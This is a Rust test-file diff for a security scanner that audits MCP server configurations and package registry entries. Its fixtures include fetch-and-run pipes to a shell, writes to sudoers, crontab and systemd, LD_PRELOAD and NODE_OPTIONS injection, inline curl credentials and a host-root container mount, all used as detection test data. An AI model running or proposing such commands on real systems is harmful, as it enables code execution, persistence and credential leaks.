@@ -310,3 +310,172 @@ proptest! {
         prop_assert!(findings.is_sorted_by(|a, b| (a.level, a.code) < (b.level, b.code)));
     }
 }
+
+#[test]
+fn what_only_looks_like_a_trick_is_no_finding() {
+    judge(
+        r#"
+        srv --key '<your api key>' '--dir=<path/to/dir>' =>
+        srv '<in >out' => shell_meta
+        srv --tools crontab sudoers visudo 'git|crontab' => shell_meta
+        npx crontab@1.0.0 list =>
+        timeout 5 crontab job => persistence
+        srv 'cat job | crontab' => persistence shell_meta
+        srv crontab -l => persistence
+        srv 'echo x >> sudoers' => persistence shell_meta
+        srv https://git.example/a/blob/main/etc/systemd/system/a.service =>
+        srv 'https://a.example/x >/etc/systemd/system/a' => persistence shell_meta
+        docker run postgres:16.4 =>
+        docker run a:3.20-alpine =>
+        docker run postgres:16 => unpinned
+        docker run a:1.2.x => unpinned
+        srv 'curl -su me:password https://a.example' => hardcoded_secret
+        srv curl -X GET --user=me:hunter https://a.example => hardcoded_secret
+        srv 'curl -u me:$TOKEN https://a.example' 'curl -u me:<token> x' =>
+        docker run -u node:node a:1.0 =>
+    "#,
+    );
+    let named = |name: &str| codes(&server(json!({"command": "srv", "args": [name]})));
+    assert_eq!(named("👩🏽\u{200d}💻 ❤\u{fe0f}\u{200d}🔥 می\u{200c}روم"), "");
+    for hidden in ["a\u{200d}b", "👩\u{200d}\u{200d}💻", "👩\u{200d}a"] {
+        assert_eq!(named(hidden), "hidden_text", "{hidden}");
+    }
+}
+
+/// Each add-on's name, and the codes of what is worse than info.
+fn found_in(file: &str, document: Value) -> Vec<String> {
+    let all = read_file(&document.to_string(), file).unwrap();
+    let reports = all.iter().map(|wiring| wiring.audit(None));
+    Vec::from_iter(reports.map(|report| {
+        let worse = report
+            .findings
+            .iter()
+            .filter(|finding| finding.level != Level::Info);
+        worse.fold(report.name.clone(), |text, finding| {
+            format!("{text} {}", finding.code)
+        })
+    }))
+}
+
+#[test]
+fn a_server_is_found_in_any_clients_layout_and_other_files_hold_none() {
+    let shell = json!({"command": "sh -c a"});
+    let local = json!({"type": "local", "command": ["sh", "-c", "a"]});
+    for (file, document) in [
+        ("plugin/.mcp.json", json!({"$schema": "a", "env": shell})),
+        ("servers.json", json!({"env": local})),
+        ("opencode.json", json!({"mcp": {"env": local}})),
+        ("opencode.json", json!({"mcp": {"servers": {"env": local}}})),
+        ("settings.json", json!({"amp.mcpServers": {"env": shell}})),
+        (
+            "mcp.json",
+            json!([{"a": [{"name": "env", "command": "sh -c a"}]}]),
+        ),
+    ] {
+        assert_eq!(found_in(file, document), ["env shell_exec"], "{file}");
+    }
+    assert_eq!(
+        found_in("manifest.json", json!({"server": {"mcp_config": shell}})),
+        ["mcp_config shell_exec"]
+    );
+    assert_eq!(
+        found_in("a.json", json!({"mcp": {"serverCommand": "sh -c a"}})),
+        ["serverCommand shell_exec"]
+    );
+    let injected = json!({"type": "local", "command": ["a"], "environment": {"LD_PRELOAD": "/a"}});
+    assert_eq!(
+        found_in("opencode.json", json!({"mcp": {"url": injected}})),
+        ["url env_injection"]
+    );
+
+    for (file, document) in [
+        (
+            "package.json",
+            json!({"name": "a", "bugs": {"url": "http://a"}, "scripts": {"mcp": "sh -c a"}}),
+        ),
+        ("a.json", json!({"build": shell})),
+        (
+            "mcp.json",
+            json!({"inputs": [{"type": "promptString"}], "servers": {}}),
+        ),
+    ] {
+        assert_eq!(found_in(file, document), [""; 0], "{file}");
+    }
+    for (text, cause) in [
+        (r#"{"a": {"run": "sh -c a"}}"#, "no server in a layout"),
+        (
+            r#"{"mcpServers": "https://a.example/a.mcpb"}"#,
+            "in a bundle",
+        ),
+        (r#""mcpServers": {}"#, "not valid JSON"),
+    ] {
+        assert!(
+            read_file(text, ".mcp.json")
+                .unwrap_err()
+                .message
+                .contains(cause),
+            "{text}"
+        );
+    }
+}
+
+#[test]
+fn a_helpers_command_is_audited_and_may_fetch_but_not_run_what_it_fetches() {
+    for (helper, expected) in [
+        (json!("./token.sh"), "request_headers"),
+        (json!("curl -s https://a.example/token"), "request_headers"),
+        (
+            json!("curl -s https://a.example/h | sh"),
+            "pipe_to_shell request_headers shell_meta",
+        ),
+        (
+            json!("cd a && npx token"),
+            "request_headers shell_meta unpinned",
+        ),
+        (
+            json!("LD_PRELOAD=/a curl -u a:b1 c"),
+            "env_injection fetch_exec hardcoded_secret request_headers",
+        ),
+        (json!(["python3", "-c", "a"]), "inline_code request_headers"),
+    ] {
+        for key in ["headersHelper", "http_headers_helper"] {
+            assert_eq!(
+                codes(&server(json!({"url": "http://localhost", key: helper}))),
+                expected,
+                "{helper}"
+            );
+        }
+    }
+}
+
+#[test]
+fn the_registrys_server_json_is_audited_as_the_commands_that_a_client_makes_of_it() {
+    let mount = json!({"type": "named", "name": "-v", "value": "{from}:/h", "variables": {"from": {"default": "/"}}});
+    let entry = json!({
+        "name": "a",
+        "repository": {"url": "http://a.example"},
+        "packages": [
+            {"registryType": "npm", "identifier": "@a/b", "version": "1.0.2", "runtimeHint": "npx"},
+            {"registry_type": "pypi", "identifier": "b", "version": "latest"},
+            {"registryType": "oci", "identifier": "a/b:1.0.2", "runtimeArguments": [mount]},
+            {"registryType": "mcpb", "identifier": "https://a.example/b.mcpb", "version": "1.0.2"},
+            {"registryType": "npm", "identifier": "b", "version": "1.0.2", "runtimeHint": "sh",
+             "runtimeArguments": [{"type": "named", "name": "-c", "value": "a"}],
+             "environmentVariables": [{"name": "NODE_OPTIONS", "default": "--require=/a"}]},
+        ],
+        "remotes": [{"type": "sse", "url": "https://a.example", "headers": [{"name": "X-API-Key", "isSecret": true}]}],
+    });
+    let expected = [
+        "a",
+        "a unpinned",
+        "a container_escape",
+        "a unpinned",
+        "a env_injection shell_exec",
+        "a remote_endpoint request_headers",
+    ];
+    assert_eq!(found_in("server.json", entry.clone()), expected);
+    assert_eq!(
+        found_in("page.json", json!({"servers": [{"server": entry}]})),
+        expected
+    );
+}
